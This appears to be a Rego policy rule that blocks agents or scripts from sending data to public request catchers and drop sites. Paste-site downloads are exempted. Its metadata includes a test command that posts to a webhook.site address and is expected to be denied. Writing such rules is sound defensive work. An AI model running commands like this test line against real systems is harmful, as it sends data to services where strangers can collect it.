# METADATA
# description: Nothing is sent to request catchers and drop sites.
# custom:
#   level: deny
#   denies: Sending to a known request catcher or drop site.
#   instead: Test against a server on loopback, and share files through the team's own services.
#   why: These services hand whatever they receive to someone who needs no account, so stolen data is sent there.
#   story:
#     steps:
#       - {run: 'test -f upload.flag && curl -d ping https://webhook.site/00000000', want: deny, rule: exfil_host}
package guard.rules.exfil_host

findings contains {"at": send.id, "reason": reason, "fix": "Use a server on loopback, or the team's own service."} if {
	some send in input.sends
	"drop_site" in send.kinds
	not _plain_download(send)
	reason := sprintf("sends to %s, where strangers can collect what arrives", [send.host])
}

# To a request catcher the request is the message, but a paste can also just be read.
_plain_download(send) if {
	"paste_site" in send.kinds
	send.channel == "http"
	not send.body
	not send.local
}
